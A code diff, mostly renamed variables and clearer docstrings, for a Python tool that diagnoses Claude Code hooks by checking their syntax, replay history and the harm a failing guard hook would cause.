+        """Record that a hook fails a case. If `failure` is None, clear the case's failure."""
         failures = {**self.failures(hook), case: failure}
-        standing = {case: each for case, each in failures.items() if each}
-        self.put(hook, f"failed {code_of(hook).fingerprint}", standing)
+        remaining = {case: note for case, note in failures.items() if note}
+        self.put(hook, f"failed {code_of(hook).fingerprint}", remaining)
         self.ever_failed.add(self.hook_key(hook))
 
     def clear_learned_failures(self, hook: Hook, excluding: set[str]) -> None:
+        """Clear a hook's failures on cases learned from real calls, except those in `excluding`.
+
+        Failures of declared probes are kept: their keys start with "declared ", not "case ".
+        """
         for case in self.failures(hook).keys() - excluding:
             if case.startswith("case "):
                 self.set_failure(hook, case, None)
 
     @staticmethod
     def seen_topic(hook: Hook) -> str:
+        """Return the topic of the replay note for this particular registration of a hook."""
         return f"seen {digest(f'{hook.path} {hook.stored_key}')}"
 
     def last_replay(self, hook: Hook) -> Json:
-        """Return what a hook was like when its refusals were last replayed."""
+        """Return the note that `note_replay` last wrote for a hook, or {} if there is none."""
         return self.get(hook, self.seen_topic(hook))
 
     def unchanged_since(self, hook: Hook) -> float:
@@ -11160,49 +12198,56 @@ class Proofs:
     def data_unchanged_since(self, hook: Hook) -> float:
         """Like `unchanged_since`, for a hook's data files."""
         code = code_of(hook)
-        seen = self.last_replay(hook).get("data")
-        if seen == code.data_version:
+        replayed_version = self.last_replay(hook).get("data")
+        if replayed_version == code.data_version:
             return self.timestamp_in(hook, self.seen_topic(hook), "data_since")
-        if seen and len(seen) > len(code.data_version):  # a file has left git, we cannot tell when
+        # `data_version` has a fixed-length digest for each data file. If it has become shorter,
+        # a file has left git at an unknown time, so assume that it has only just happened.
+        if replayed_version and len(replayed_version) > len(code.data_version):
             return self.began
         times = [changed_at(path) or changed_at(path.parent) for path in code.data_files]
         return max(times, default=0)
 
     def programs(self, hook: Hook) -> dict[str, Json]:
-        """Map each program that a hook starts to its note.
+        """Map the name of each program that a hook starts to a note on whether it is on PATH.
 
-        The note has `found` if the program has ever been on PATH, and `gone`, a time, if it is not
-        now.
+        The note has `found: True` if the program has ever been on PATH. If the program is missing
+        now, the note has `gone`, the time at which that was first noticed.
         """
-        noted = as_dict(self.last_replay(hook).get("programs"))
+        stored_notes = as_dict(self.last_replay(hook).get("programs"))
         notes: dict[str, Json] = {}
         for name in code_of(hook).programs:
             if which(self.inventory, hook.project, name):
                 notes[name] = {"found": True}
             else:
-                notes[name] = {"gone": self.began, **as_dict(noted.get(digest(name)))}
+                notes[name] = {"gone": self.began, **as_dict(stored_notes.get(digest(name)))}
         return notes
 
     def programs_to_store(self, hook: Hook) -> Json:
-        """Digests stand for the names, as a word in a sourced file may be a secret."""
+        """Return `programs` keyed by digest, since a "name" from a sourced file may be a secret."""
         return {digest(name): note for name, note in self.programs(hook).items()}
 
     def programs_gone_since(self, hook: Hook, when: float) -> dict[str, Json]:
+        """Return the entries of `programs` that were first found missing after `when`."""
         notes = self.programs(hook)
         return {name: notes[name] for name in notes if notes[name].get("gone", 0) > when}
 
     def is_due(self, hook: Hook) -> bool:
-        """Whether to replay a hook's refusals: it has changed, or has been failing for a day."""
-        seen = self.last_replay(hook)
-        if seen.get("fingerprint") != code_of(hook).fingerprint:
+        """Whether a hook's past refusals should be replayed.
+
+        They should if the hook or the presence of its programs has changed, or if the hook is
+        failing and was last checked a day or more ago.
+        """
+        last_replay = self.last_replay(hook)
+        if last_replay.get("fingerprint") != code_of(hook).fingerprint:
             return True
-        if seen.get("programs", {}) != self.programs_to_store(hook):
+        if last_replay.get("programs", {}) != self.programs_to_store(hook):
             return True
         age = time.time() - self.timestamp_in(hook, self.seen_topic(hook), "checked")
         return bool(self.failures(hook)) and not 0 <= age < DAY
 
     def note_replay(self, hook: Hook) -> None:
-        """Note that a hook's refusals have just been replayed, and what it is like now."""
+        """Record that a hook's refusals have just been replayed, with the hook's present state."""
         code = code_of(hook)
         self.add(
             hook,
@@ -11221,9 +12266,9 @@ class Proofs:
 
 
 class Workspace:
-    """What there is: some projects' hooks, what `install` remembers, and what has happened.
+    """The data that commands query: some projects' hooks, the install state and the history.
 
-    Each part is read when it is first asked for. No query changes it.
+    Each part is loaded on first use, and then cached. Queries never modify the workspace.
     """
 
     def __init__(
@@ -11253,8 +12298,8 @@ class Workspace:
         """The sources of the projects, and the local settings that their repositories add."""
         sources = list(chain.from_iterable(map(self.inventory.sources, self.projects)))
         for repository in unique(project.repository for project in self.projects):
-            own = self.inventory.own_sources(repository)
-            sources += [source for source in own if source.kind.repository_wide]
+            repository_sources = self.inventory.own_sources(repository)
+            sources += [source for source in repository_sources if source.kind.repository_wide]
         return unique(sources)
 
     @cached_property
@@ -11276,12 +12321,12 @@ class Workspace:
 
     @cached_property
     def duplicates(self) -> list[Duplicate]:
-        found = (duplicates_in(self.inventory, project) for project in self.projects)
-        return unique(chain.from_iterable(found))
+        per_project = (duplicates_in(self.inventory, project) for project in self.projects)
+        return unique(chain.from_iterable(per_project))
 
     @cached_property
     def why_not_recording(self) -> str | None:
-        """Why wrapped hooks are not being recorded."""
+        """The reason why wrapped hooks are not being recorded, or None."""
         if any(hook.form.is_wrapped for hook in self.hooks):
             return why_launcher_broken()
         return None
@@ -11295,9 +12340,9 @@ class Workspace:
         return Occasions(self)
 
     def needs_every_transcript(self) -> bool:
-        """Whether to read the transcripts of other projects too, where the user's hooks also run.
+        """Whether to read other projects' transcripts too, since user-scope hooks run there.
 
-        If only failures are wanted and those hooks are all wrapped, the log is enough.
+        If only failures are wanted and every user-scope hook is wrapped, the log is enough.
         """
         if self.only_these_projects:
             return False
@@ -11316,7 +12361,9 @@ class Workspace:
                     by_folder[transcript.start].append(transcript)
         by_start = {}
         for folder, transcripts in by_folder.items():
-            transcripts.sort(key=lambda each: max(each.last, each.began), reverse=True)
+            transcripts.sort(
+                key=lambda transcript: max(transcript.last, transcript.began), reverse=True
+            )
             start = Project(Path(folder))
             if not self.only_these_projects or start.tag in self.tags:
                 by_start[start] = transcripts
@@ -11343,32 +12390,40 @@ class Workspace:
 
     @cache
     def config_entries(self, project: Project, read: Callable[[Config], list[Item]]) -> list[Item]:
-        """List the sound probes or silences that hold in a project: the user's and its own."""
-        found = []
+        """List the probes or silences in the user's and the project's hooktool.json.
+
+        `read` is `probes_in` or `silences_in`. A file for which it raises ConfigError is skipped.
+        """
+        entries = []
         for owner in unique([USER_SCOPE, project]):
             if config := self.inventory.rules_file(owner).config:
                 with contextlib.suppress(ConfigError):  # doctor reports it
-                    found += read(config)
-        return found
+                    entries += read(config)
+        return entries
 
 
 # ======== Diagnosis ========
 
 # --- Machine ---
-# What the checks ask of this machine. Nothing of a project's is run for it.
+# Facts about this machine that the checks need. No project's code is run to obtain them.
 
-PARSER_NAME = re.compile(r"sh|bash|dash|python[\d.]*")
-# One text among several that are parsed together. A quote that it leaves open ends in one of the
-# comments, where `& &` is then a syntax error, so it cannot pair with a quote in the next text.
+PARSER_NAME = re.compile(r"sh|bash|dash|python[\d.]*")  # the programs that can check syntax
+# The template for each of several shell texts that are parsed in one process. `{ :` and `}` group
+# the text, even an empty one. If the text leaves a quote open, one of the three comment lines
+# closes the quote, and the `& &` after it is a syntax error. Otherwise the open quote could pair
+# with a quote in the next text and go unnoticed.
 BATCHED = "{ :\n%s\n\n# ' & &\n# \" & &\n# ` & &\n}\n"
+# A Python program that checks the syntax of its stdin without running it.
 COMPILE_STDIN = "import sys; compile(sys.stdin.buffer.read(), 'hook', 'exec')"
-# The line's number in an error from Python, bash or dash.
+# Captures the line number in an error from Python, bash or dash, in that order. Skips warnings.
 ERROR_LINE = re.compile(rb'(?:"hook", line |: line |sh: )(\d+)\b(?!: warning)')
-# Only words, variables and simple double quotes, as in: python3 "$CLAUDE_PROJECT_DIR"/guard.py
+# A command too simple to have a syntax error, with only ordinary characters, $NAME, ${NAME} and
+# double-quoted runs of those, as in: python3 "$CLAUDE_PROJECT_DIR"/guard.py
 PLAIN_COMMAND = re.compile(r"""(?:[\w /.=:@~,+-]|\$\w|\$\{\w+\}|"(?:[\w /.-]|\$\w|\$\{\w+\})*")*""")
 
 
-MISTAKEN_VARIABLE = re.compile(  # those that the client is often thought to set
+# Environment variables that hook authors often expect Claude Code to set, though it does not.
+MISTAKEN_VARIABLE = re.compile(
     r"""(?x) (CLAUDE_|HOOK_|CLAUDE_HOOK_)? TOOL_(INPUT|OUTPUT|NAME|RES|ARG|PARAM|FILE)\w*
     | CLAUDE_(FILE(_PATHS?)?|(USER_)?PROMPT|COMMAND|NOTIFICATION|SKILL_DIR)"""
 )
@@ -11376,7 +12431,10 @@ MISTAKEN_VARIABLE = re.compile(  # those that the client is often thought to set
 
 @cache
 def environment_digest(workspace: Workspace, project: Project) -> str:
-    """Digest all that a cacheable check may ask of the machine and of git."""
+    """Digest the outside state that cacheable checks depend on, so a change invalidates them.
+
+    It covers the folders on PATH, /bin/sh, git's index and the relevant environment variables.
+    """
     paths = [*path_folders(workspace.inventory, project), "/bin/sh"]
     if project.root and (checkout := git_checkout(project.root)):
         # In a worktree, .git is a file that names the real folder.
@@ -11386,28 +12444,30 @@ def environment_digest(workspace: Workspace, project: Project) -> str:
     all_settled = all(is_settled(changed) for changed, _ in states)
     variables = sorted(filter(MISTAKEN_VARIABLE.fullmatch, os.environ))
     env = workspace.inventory.merged(project, "env")
-    # A file that has just changed could change again unseen. The time makes that digest unique.
+    # A file that has just changed could change again and keep its ctime. In that case, include the
+    # current time, so that the digest never matches a later one.
     return digest(repr((paths, states, variables, env, all_settled or time.time())))
 
 
 @cache
 def tracked_scripts(workspace: Workspace, project: Project) -> dict[Path, GitEntry]:
     """Return git's index entries for the scripts that a project's hooks and rules run."""
-    inside = []
+    pathspecs = []
     for hook in (*workspace.inventory.hooks(project), *workspace.inventory.rules(project)):
         for script in command_line(hook).scripts:
             if script.path and script.path.startswith(f"{project.root}/"):
-                inside.append(f":(literal){script.path}")
-    if project.root and inside:
+                pathspecs.append(f":(literal){script.path}")  # so that git expands no wildcards
+    if project.root and pathspecs:
         with contextlib.suppress(ExpectedError, OSError):
-            return git_entries(project.root, "ls-files", "--stage", "--", *inside)
+            return git_entries(project.root, "ls-files", "--stage", "--", *pathspecs)
     return {}
 
 
 @cache
 def sh_accepts(text: str) -> bool:
-    done = subprocess.run(["/bin/sh", "-c", text], capture_output=True, cwd="/", env={})
-    return done.returncode == 0
+    """Whether /bin/sh runs `text` successfully. This executes `text`, so never pass a hook's."""
+    process = subprocess.run(["/bin/sh", "-c", text], capture_output=True, cwd="/", env={})
+    return process.returncode == 0
 
 
 @cache
@@ -11433,7 +12493,9 @@ def compiles_here(source: bytes) -> bool:
 
 
 class ShellText(NamedTuple):
-    script: Script | None  # None for the command itself
+    """A piece of shell code to check for syntax errors, with the name of the shell that runs it."""
+
+    script: Script | None  # None for the hook's command line
     shell: str
     text: str
 
@@ -11447,19 +12509,20 @@ def shell_texts_to_parse(hook: Runnable) -> list[ShellText]:
         if starts_with_keyword or not PLAIN_COMMAND.fullmatch(line.text):
             texts.append(ShellText(None, "sh", hook.form.shell_text))
     for script in line.shell_scripts:
-        if "\r\n" not in script.text:  # `line_endings` reports those
+        if "\r\n" not in script.text:  # the `line_endings` check reports CRLF scripts
             texts.append(ShellText(script, basename(script.reader), script.text))
     return texts
 
 
 class Parsers:
-    """Finds syntax errors with the user's own shells and Pythons, and remembers the answers."""
+    """Finds syntax errors with the user's own shells and Pythons, and caches the results."""
 
     def __init__(self, workspace: Workspace) -> None:
         self.workspace = workspace
-        # For the digest of each program and text, the line of the error, or 0.
+        # Digest of (program version + text) -> the line of the syntax error, or 0 for none.
         self.known: dict[str, int] = load_cache("syntax") or {}
-        self.saved = len(self.known)  # how many of those are on disk
+        self.saved = len(self.known)  # how many entries of `known` are on disk
+        # The folders on PATH that none of the projects could have put a program in.
         self.folders = trusted_folders(Path(current_folder()))
         for project in workspace.projects:
             trusted = trusted_folders(project.root)
@@ -11467,25 +12530,31 @@ class Parsers:
 
     @cache
     def program(self, reader: str, project: Project) -> str | None:
-        """Return the program behind a name, unless a project could have chosen it."""
+        """Return the path of the interpreter with which to check code that `reader` runs.
+
+        Returns None if `reader` is not a known shell or Python, or is not in a trusted folder.
+        """
         name = basename(reader)
         if reader == "sh":
             return "/bin/sh"
         if not PARSER_NAME.fullmatch(name):
             return None
         trusted = [f"{folder}/{name}" for folder in self.folders]
-        if name.startswith("python"):  # another version would give another answer
-            wanted = which(self.workspace.inventory, project, reader)
-            return wanted if wanted in trusted else None
+        if name.startswith("python"):  # only the hook's own Python version gives the right answer
+            hooks_python = which(self.workspace.inventory, project, reader)
+            return hooks_python if hooks_python in trusted else None
         return next((path for path in trusted if os.access(path, os.X_OK)), None)
 
     @cache
     def version(self, program: str) -> str:
-        """Return the start of a program's keys in `known`. It changes when the program does."""
+        """Return a string that changes whenever a program does, for use in the keys of `known`."""
         return f"{program} {changed_at(program)} "
 
     def error_line(self, reader: str, text: str, project: Project = USER_SCOPE) -> int:
-        """Return the line at which a shell or a Python rejects a text, or 0."""
+        """Return the line of the syntax error that the interpreter `reader` finds in `text`.
+
+        Returns 0 if there is no error, or no trusted interpreter to ask.
+        """
         if not (program := self.program(reader, project)):
             return 0
         key = digest(self.version(program) + text)
@@ -11494,7 +12563,7 @@ class Parsers:
         return self.known[key]
 
     def prepare(self, hooks: Iterable[Runnable]) -> None:
-        """Parse these hooks' shell texts in batches, since a process for each takes seconds."""
+        """Fill the cache for these hooks' shell texts in batches, as one process each is slow."""
         jobs = list(chain.from_iterable(map(shell_texts_to_parse, hooks)))
         for shell in ("sh", "bash"):
             if program := self.program(shell, USER_SCOPE):
@@ -11503,13 +12572,17 @@ class Parsers:
                 self.parse_together(program, texts)
 
     def can_batch(self, program: str, text: str) -> bool:
-        has_here_document = "<<" in text.replace("<<<", "")  # it could run into the next text
+        """Whether a text is safe to parse together with others, and is not yet in the cache."""
+        has_here_document = "<<" in text.replace("<<<", "")  # could swallow the next text
         return not has_here_document and digest(self.version(program) + text) not in self.known
 
     def parse_together(self, program: str, texts: list[str]) -> None:
-        """Parse texts as one. If that fails, halve them until the sound ones are known."""
+        """Parse several shell texts in one process and, if all are valid, cache that result.
+
+        If the batch has a syntax error, split the batch in two and try each half.
+        """
         if len(texts) < 2:
-            return
+            return  # `error_line` parses a single text when it is asked to
         if self.parse(program, "".join(BATCHED % text for text in texts)):
             self.parse_together(program, texts[::2])
             self.parse_together(program, texts[1::2])
@@ -11526,21 +12599,23 @@ class Parsers:
         options = ["-O", "extglob", "-n"] if basename(program) == "bash" else ["-n"]
         if is_python:
             if compiles_here(source):
-                return 0  # else the hook's own Python, which may be newer, has the last word
+                return 0
+            # Our Python rejects the source, but the hook's Python may be newer and accept it.
             options = ["-I", "-S", "-c", COMPILE_STDIN]
         env = {"PATH": ":".join(self.folders) or "/bin", "HOME": getenv("HOME")}  # no BASH_ENV
         with tempfile.TemporaryFile() as file:  # from a pipe, bash reads a byte at a time
             file.write(source)
             file.seek(0)
             argv = [program, *options]
-            done = subprocess.run(argv, stdin=file, capture_output=True, cwd="/", env=env)
-        # bash exits 0 after an error inside [[ ]], so a shell's words count, not its status.
-        found = ERROR_LINE.search(done.stderr)
-        if found and (done.returncode or not is_python):
-            return int(found[1])
+            process = subprocess.run(argv, stdin=file, capture_output=True, cwd="/", env=env)
+        # bash exits 0 after an error inside [[ ]], so for a shell trust stderr, not the exit code.
+        error_match = ERROR_LINE.search(process.stderr)
+        if error_match and (process.returncode or not is_python):
+            return int(error_match[1])
         return 0
 
     def save(self) -> None:
+        """Write the cache to disk if it has grown, keeping only the newest entries."""
         if len(self.known) > self.saved:
             save_cache("syntax", dict(list(self.known.items())[-50_000:]))
             self.saved = len(self.known)
@@ -11550,15 +12625,15 @@ parsers_of = cache(Parsers)
 
 
 # --- Findings ---
-# A check is a function under `@check` that yields findings. This section has those types, and the
-# helpers that predict what harm a fault does.
+# A check is a function under `@check` that yields findings. This section defines Check and
+# Finding, and the helpers that predict what harm a fault does.
 
-SEVERITIES = ("error", "warning", "note")
-BLOCK_ENDS = ("fi", "done", "esac", "}")
+SEVERITIES = ("error", "warning", "note")  # most severe first
+BLOCK_ENDS = ("fi", "done", "esac", "}")  # shell words that close a block and keep its exit code
 
 
 class Harm(enum.Enum):
-    """What comes of a fault, the gravest first."""
+    """The consequence of a fault, most severe first. Each value ends a finding's message."""
 
     GUARD_OFF = "so the guard is off"
     BLOCKS = "so everything it matches is blocked"
@@ -11569,49 +12644,52 @@ class Harm(enum.Enum):
 
 
 class Check(NamedTuple):
-    """A question that doctor asks, and how the rest of hooktool treats its findings."""
+    """One check that doctor runs, with flags for how the rest of hooktool treats its findings."""
 
-    code: str
-    subject: type = object
+    code: str  # such as "dead-matcher"
+    subject: type = object  # the class of the objects that it checks
     run: Callable[[Any, Workspace], Iterable[Finding]] = lambda subject, workspace: ()
     sets_status: bool = False  # it can find a hook dead, broken or suspect, so the report runs it
     cacheable: bool = False  # it looks only at a hook, its files and `environment_digest`
     reads_the_log: bool = False
-    yields_to_clean_runs: bool = False  # it is a guess, which clean firings outweigh
+    yields_to_clean_runs: bool = False  # a heuristic: firings without a fault downgrade it
     machine_specific: bool = False  # the cause lies with this machine, not with the repository
     stops_guard: bool = False  # a guard with this finding is off
-    stops_loading: bool = False  # whole files of hooks do not load, so `probe` tells of it
-    shown_by_watch: bool = False  # `watch` tells of it, even as a warning or a note
+    stops_loading: bool = False  # a whole file of hooks does not load, so `probe` reports it too
+    shown_by_watch: bool = False  # `watch` reports it, even as a warning or a note
     repairable: bool = False  # `doctor --fix` can repair it
-    next_command: str = ""  # a command of the client's, or else our own command's arguments
+    next_command: str = ""  # the command to suggest: "claude ...", or arguments for hooktool
 
 
 @dataclass
 class Finding:
-    """One thing that is wrong, in one place. Checks make these through the functions below."""
+    """One thing that is wrong, in one place. A Problem groups the findings with one cause.
 
-    severity: str
-    # What it makes of the hook's status: one of STATUSES, or "suspect", which only rules out alive.
+    Checks create findings with `error_finding` and the other constructors below.
+    """
+
+    severity: str  # one of SEVERITIES
+    # The status that the hook gets: one of STATUSES, "suspect" (anything but alive), or None.
     status: str | None
     cause: str
     fix: str
     edits: Sequence[Edit] = ()  # how --fix would change the command
-    harm: Harm | None = None  # if the cause does not say it
-    summary: str = ""  # the cause in words that fit every hook that shares it
+    harm: Harm | None = None  # the consequence, unless `cause` already states it
+    summary: str = ""  # the cause without details of this hook, to group findings by
     is_machine_specific: bool = False  # the cause lies with this machine, not with the repository
-    from_probe: bool = False
+    from_probe: bool = False  # a failed probe revealed it
     script: str | None = None  # the script that --fix would make executable
-    keys: Keys | None = None  # its place in the file, if not the hook's command
+    keys: Keys | None = None  # the key path in the file, if not that of the hook's command
     file: str = ""
     line: int = 1
-    since: float = 0
-    folder: str = ""  # the folder in which it fails, if that is not its project's
+    since: float = 0  # when the hook began to fail, or 0 if unknown
+    folder: str = ""  # the checkout in which the hook fails; empty means the project's root
     # The doctor fills in the rest.
     check: Check = Check("")  # noqa: RUF009
     project: Project = USER_SCOPE
     hook: Runnable | None = None
     source: Source | None = None  # if it is about a whole file
-    remark: str = ""
+    remark: str = ""  # appended to the message when clean firings downgrade the finding
 
     @property
     def code(self) -> str:
@@ -11624,28 +12702,32 @@ class Finding:
         return self.cause + self.remark
 
     def is_silenced_by(self, silence: Json) -> bool:
+        """Whether an entry of "silence" in hooktool.json covers this finding.
+
+        The entry has a "code" and may have a "hook". Without "hook" it covers every hook.
+        """
         names = self.hook.names if self.hook else ()
         return silence["code"] == self.code and silence.get("hook") in (None, *names)
 
 
-# Each takes the cause and the fix, and then any further fields of a Finding.
+# Constructors for findings. Each takes the cause, the fix, and then any further fields of Finding.
 error_finding = partial(Finding, "error", None)
 warning_finding = partial(Finding, "warning", None)
 note_finding = partial(Finding, "note", None)
 # These also set the hook's status in the report, if their check is `sets_status`.
-dead_finding = partial(Finding, "error", "dead")  # it cannot fire
-broken_finding = partial(Finding, "error", "broken")  # it cannot start
-suspect_finding = partial(Finding, "warning", "suspect")  # it starts, but seems not to do its job
+dead_finding = partial(Finding, "error", "dead")  # the hook cannot fire
+broken_finding = partial(Finding, "error", "broken")  # the hook cannot start
+suspect_finding = partial(Finding, "warning", "suspect")  # the hook runs, but seems ineffective
 
 
-CHECKS: dict[str, Check] = {}
+CHECKS: dict[str, Check] = {}  # by code; `@check` fills it
 
 
 def check(subject: type, **traits: Any) -> Callable[[Item], Item]:
     """Register a check on each Hook, Rule, Runnable (both), Source or Project, or the Workspace.
 
-    The function takes that subject and the workspace, and yields findings. Its name is their code.
-    `traits` are the further fields of `Check`.
+    The decorated function takes the subject and the workspace, and yields findings. Its name gives
+    the code of the findings: `dead_matcher` gives "dead-matcher". `traits` are fields of `Check`.
     """
 
     def register(function: Any) -> Any:
@@ -11657,6 +12739,7 @@ def check(subject: type, **traits: Any) -> Callable[[Item], Item]:
 
 
 def silences_in(config: Config) -> list[Json]:
+    """Return the "silence" entries of a hooktool.json, or raise ConfigError."""
     silences = config.entries("silence", {"code": str, "hook": str, "description": str}, ("code",))
     for index, silence in enumerate(silences):
         if (code := silence["code"]) not in CHECKS:
@@ -11666,18 +12749,18 @@ def silences_in(config: Config) -> list[Json]:
 
 
 class Probe(NamedTuple):
-    """An occasion to put to the hooks, and perhaps the answer that is expected."""
+    """A test event to send to the hooks, optionally with the effect that is expected."""
 
     event: str
     tool: str | None
-    input: Json  # the tool's or, on an event without one, more fields of the payload
+    input: Json  # the tool's input or, for an event without a tool, extra payload fields
     agent: str | None = None
-    expect: str = ""
+    expect: str = ""  # "block", "ask" or "pass"; empty if no effect is expected
     title: str | None = None
 
     @property
     def name(self) -> str:
-        """Its title, or else words such as "Bash git push as reviewer"."""
+        """The title if there is one, or else a description such as "Bash git push as reviewer"."""
         first_value = next(iter(self.input.values()), "")
         words = [self.tool, str(first_value)[:60]]
         if self.event != "PreToolUse":
@@ -11688,17 +12771,17 @@ class Probe(NamedTuple):
 
     @property
     def case_key(self) -> str:
-        """The key of this probe in the proofs."""
+        """The key under which `Proofs` stores the results of this probe."""
         return f"case {digest(repr((self.event, self.tool, self.input, self.agent)))}"
 
 
 def why_probe_invalid(probe: Probe) -> str | None:
     if probe.event not in EVENTS:
         return f'"{probe.event}" is not an event; {spelling_hint(probe.event, EVENTS)}'
-    is_a_call = is_tool_event(probe.event)
-    if is_a_call and not probe.tool:
+    needs_tool = is_tool_event(probe.event)
+    if needs_tool and not probe.tool:
         return '"tool" is missing or empty'
-    if probe.tool and not is_a_call:
+    if probe.tool and not needs_tool:
         return f'{probe.event} has no "tool"; give its fields in "input"'
     return None
 
@@ -11726,32 +12809,36 @@ def probes_in(config: Config) -> list[Probe]:
 
 
 def status_after(line: CommandLine, failed: ShellCommand, status: int) -> int:
-    """Predict a command's status when one step ends with this status, and later ones succeed.
+    """Predict the exit code of a command line whose step `failed` exits with `status`.
 
-    If `guard` exits 2, then `guard && echo ok` ends with 2, and `guard || true` with 0.
+    Later steps are assumed to succeed. If `guard` exits 2, then `guard && echo ok` exits 2, and
+    `guard || true` exits 0.
     """
+    # With `set -e` a failure ends the shell, and with `exec` no later step runs.
     if "set -e" in line.text or any(word.value == "exec" for word in failed.lead_in):
         return status
     remaining = line.steps[line.steps.index(failed) :]
-    for before, step in zip(remaining, remaining[1:]):
+    for previous, step in zip(remaining, remaining[1:]):
         skipping_operator = "&&" if status else "||"
-        if before.then == skipping_operator or step.name in BLOCK_ENDS:
+        if previous.then == skipping_operator or step.name in BLOCK_ENDS:
             continue
         if step.name == "exit":
-            stated = step.text.removeprefix("exit").strip()
-            return int(stated) if stated.isdigit() else status
+            exit_argument = step.text.removeprefix("exit").strip()
+            return int(exit_argument) if exit_argument.isdigit() else status
         status = 1 if step.name == "false" else 0
     return status
 
 
+# Words in a hook's name which suggest that the hook only logs or notifies.
 LOGGER_WORDS = re.compile(r"(?i)(?<![a-z])(log|track|notif|metric|telemetry|observ|send.event)")
+# Programs whose use is no sign of a guard.
 PLAIN_PROGRAMS = (*BUILTINS, *"cat date grep jq mkdir sed tee touch".split())
 
 
 def text_suggests_guard(hook: Runnable) -> bool:
-    """Guess from its text alone whether a hook is a guard, to word the harm of a fault.
+    """Guess from its text alone whether a hook is a guard, to describe the harm of a fault.
 
-    Unlike `is_guard`, it needs no history, and takes a script that it cannot read for a guard.
+    Unlike `is_guard`, this needs no history, and assumes that code it cannot read is a guard.
     """
     if hook.event not in GUARD_EVENTS:
         return False
@@ -11762,20 +12849,21 @@ def text_suggests_guard(hook: Runnable) -> bool:
     line = command_line(hook)
     if line.says_no_with_exit_1():
         return True
-    readable = [script.step for script in line.scripts if script.text and not is_empty(script)]
-    unread = [step for step in line.steps if step not in readable]
-    return any(step.name not in PLAIN_PROGRAMS for step in unread)
+    # The readable scripts do not try to refuse, but any other step may hide a guard.
+    read_steps = [script.step for script in line.scripts if script.text and not is_empty(script)]
+    other_steps = [step for step in line.steps if step not in read_steps]
+    return any(step.name not in PLAIN_PROGRAMS for step in other_steps)
 
 
 def is_empty(script: Script) -> bool:
-    """Whether a script has only blank lines and `#` comments. One that is missing is not empty."""
+    """Whether a script has only blank lines and `#` comments. A missing script is not empty."""
     if script.text:
         return not re.search(r"(?m)^[ \t\ufeff]*[^#\s\ufeff]", script.text)
     return os.path.isfile(script.path or "") and os.path.getsize(str(script.path)) == 0
 
 
 def harm_of(hook: Runnable, effect: str) -> Harm:
-    """Return the harm done when a failing hook has this effect on the call."""
+    """Return the harm done by a failing hook whose effect is "block", "ask" or "pass"."""
     if effect != "block":
         return Harm.GUARD_OFF if text_suggests_guard(hook) else Harm.NOTHING
     return Harm.FAILS if hook.event in STOP_EVENTS else Harm.BLOCKS
@@ -11784,9 +12872,9 @@ def harm_of(hook: Runnable, effect: str) -> Harm:
 def harm_of_exit(
     hook: Runnable, status: int, complaint: str = "", step: ShellCommand | None = None
 ) -> Harm:
-    """Predict the harm when a step, by default the hook's first script, ends with this status.
+    """Predict the harm when a step, by default the hook's first script, exits with `status`.
 
-    `complaint` is what the shell would then say on stderr, such as "not found".
+    `complaint` is the error that the shell would print on stderr, such as "not found".
     """
     line = command_line(hook)
     if not step and line.scripts:
@@ -11803,17 +12891,21 @@ def harm_of_exit(
 
 def harm_of_missing(hook: Runnable, script: Script) -> Harm:
     """Predict the harm when a script is not found."""
+    # A test such as `[ -x guard.sh ]` is assumed to skip the missing script.
     if any(step.name in ("test", "[") for step in command_line(hook).steps_before(script)):
         return harm_of_exit(hook, EXIT_SUCCESS)
     if script.is_direct:
         return harm_of_exit(hook, EXIT_NOT_FOUND, "not found", script.step)
-    exits_2 = script.step.kind in ("python", "uv", "sh", "dash")
-    status = EXIT_SHELL_ERROR if exits_2 else EXIT_NOT_FOUND
+    interpreter_exits_2 = script.step.kind in ("python", "uv", "sh", "dash")
+    status = EXIT_SHELL_ERROR if interpreter_exits_2 else EXIT_NOT_FOUND
     return harm_of_exit(hook, status, "No such file", script.step)
 
 
 def has_blocked_or_is_probed(hook: Hook, workspace: Workspace) -> bool:
-    """Whether a hook has blocked on purpose, or a probe counts on it. Its text is not enough."""
+    """Whether a hook has blocked a call on purpose, or a declared probe expects it to block.
+
+    This is stricter than `is_guard`, for which code that looks like a refusal is enough.
+    """
     for outcome, _ in workspace.log.activity(hook, probes=True).counts:
         if outcome.is_refusal and outcome.effect == "block":
             return True
@@ -11824,7 +12916,7 @@ def has_blocked_or_is_probed(hook: Hook, workspace: Workspace) -> bool:
 
 
 def probe_depends_on(hook: Hook, probe: Probe, workspace: Workspace) -> bool:
-    """Whether a probe reaches a hook, which either tries to refuse or is the only one to run."""
+    """Whether a probe runs this hook, and the hook tries to refuse or is the only hook run."""
     occasion = Occasion(hook.project, probe.event, probe.tool, probe.agent or "main")
     running = dispatch(workspace.inventory, occasion)
     if not running.reaches(hook):
@@ -11835,7 +12927,7 @@ def probe_depends_on(hook: Hook, probe: Probe, workspace: Workspace) -> bool:
 # --- Checks on files ---
 
 
-FLAW_ADVICE = {  # what each code means for the hooks, and what to do
+FLAW_ADVICE = {  # a flaw's code -> (consequence for the hooks, fix)
     "ignored-file": ("the client ignores the whole file, so every hook in it is off", "correct it"),
     "ignored-hook": ("the client ignores that entry, so it never runs", "correct it"),
     "hooks-disabled": ("every hook there is off", "remove that setting"),
@@ -11845,10 +12937,11 @@ FLAW_ADVICE = {  # what each code means for the hooks, and what to do
 
 
 def flaw_finding(flaw: Flaw) -> Finding:
-    outcome, fix = FLAW_ADVICE[flaw.code]
-    kind = warning_finding if flaw.is_uncertain else error_finding
-    fix = fix or spelling_hint(flaw.keys[-1], EVENTS)
-    return kind(f"{flaw.cause}: {outcome}", fix, keys=flaw.keys)
+    """Convert a flaw in a settings file to a finding, adding the consequence and the fix."""
+    consequence, fix = FLAW_ADVICE[flaw.code]
+    make_finding = warning_finding if flaw.is_uncertain else error_finding
+    fix = fix or spelling_hint(flaw.keys[-1], EVENTS)  # only "unknown-event" has no fixed advice
+    return make_finding(f"{flaw.cause}: {consequence}", fix, keys=flaw.keys)
 
 
 def flaw_findings(source: Source, code: str) -> Iterator[Finding]:
@@ -11877,12 +12970,13 @@ def unreadable_file(source: Source, workspace: Workspace) -> Iterator[Finding]:
 
 @check(Source, stops_guard=True, stops_loading=True)
 def hooks_disabled(source: Source, workspace: Workspace) -> Iterator[Finding]:
-    """Find the setting that turns this file's hooks off, or by which it turns the user's off."""
+    """Find a setting that disables this file's hooks, or one here that disables the user's."""
     inventory = workspace.inventory
     for hook in source.hooks:
         if not hook.flaw and (flaw := inventory.why_off(hook)):
             yield flaw_finding(flaw)
             return
+    # A project with no hooks of its own can still disable the user's hooks.
     cause = source.settings.get("disableAllHooks") and inventory.switched_off(source.project)
